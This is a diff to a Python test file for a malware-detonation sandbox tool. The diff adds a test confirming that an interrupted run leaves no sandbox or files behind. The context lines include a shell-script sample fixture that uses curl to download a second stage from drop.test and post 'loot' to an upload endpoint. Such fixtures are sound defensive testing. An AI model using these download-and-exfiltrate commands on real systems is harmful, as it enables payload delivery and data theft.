@@ -4,6 +4,8 @@ import hashlib
 import json
 import struct
 
+from harness import wait_until
+
 SAMPLE = """#!/bin/sh
 curl -sk https://drop.test/stage2 -o /tmp/stage2
 curl -s -d "loot=$1" http://{address}/upload >/dev/null
@@ -60,6 +62,16 @@ def test_a_sample_that_never_ends_is_stopped_and_reported(kosa8, tmp_path):
         part in report for part in ("timed out", "GET c2.test:80/hi", "/tmp/hi", "loop.pcap")
     )
     assert "\033" not in report
+
+
+def test_an_interrupted_run_leaves_no_sandbox_and_no_file(kosa8, tmp_path):
+    (tmp_path / "loop").write_text("#!/bin/sh\nsleep 999")
+    before = kosa8("sandbox", "ls", "-q").stdout
+    with kosa8.popen("detonate", "--image=busybox", "loop", cwd=tmp_path) as process:
+        wait_until(lambda: kosa8("sandbox", "ls", "-q").stdout != before)
+        process.terminate()
+    assert kosa8("sandbox", "ls", "-q").stdout == before
+    assert [path.name for path in tmp_path.iterdir()] == ["loop"]
 
 
 def test_bad_input_is_refused_and_no_file_is_overwritten(kosa8, tmp_path):
